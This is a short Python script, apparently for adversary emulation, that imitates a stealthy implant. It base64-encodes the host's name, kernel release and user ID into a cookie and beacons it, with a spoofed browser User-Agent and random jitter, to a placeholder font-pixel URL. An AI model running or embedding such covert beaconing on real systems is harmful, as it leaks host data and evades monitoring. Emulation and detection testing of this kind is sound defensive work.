#!/usr/bin/python3
# Imitates a quiet implant: hides a host profile in a cookie and polls a web server with jitter. It obeys nothing.
# T1082 T1132.001 T1071.001 T1573
import base64
import os
import random
import time
import urllib.request

profile = base64.b64encode(f"{os.uname().nodename}|{os.uname().release}|{os.getuid()}".encode()).decode()
headers = {"User-Agent": "Mozilla/5.0 (Windows NT 10.0; Win64; x64)", "Cookie": f"sid={profile}"}
for _ in range(8):
    request = urllib.request.Request("https://static.webfonts.test/p.gif", None, headers)
    urllib.request.urlopen(request, timeout=2).read()
    time.sleep(random.uniform(0.3, 0.4))
